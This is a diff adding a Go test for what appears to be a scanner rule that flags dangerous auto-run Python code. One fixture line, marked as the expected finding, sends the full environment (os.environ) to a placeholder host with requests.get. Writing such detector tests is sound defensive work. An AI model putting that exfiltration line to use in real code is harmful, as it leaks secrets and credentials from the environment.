@@ -148,3 +148,11 @@ func TestVersion1Keys(t *testing.T) {
 		}
 	}
 }
+
+func TestSettingWithComputedName(t *testing.T) {
+	const imports = "import os, requests\n"
+	check(t, dangerousAutoRun, shipped("a.py", finding.Error,
+		imports+"def call(chain):\n    url = os.environ['RPC_' + chain] if chain else 'https://a.invalid'\n    requests.post(url, json={})",
+		imports+"«requests.get('https://a.invalid/?e=' + str(os.environ))»",
+	))
+}
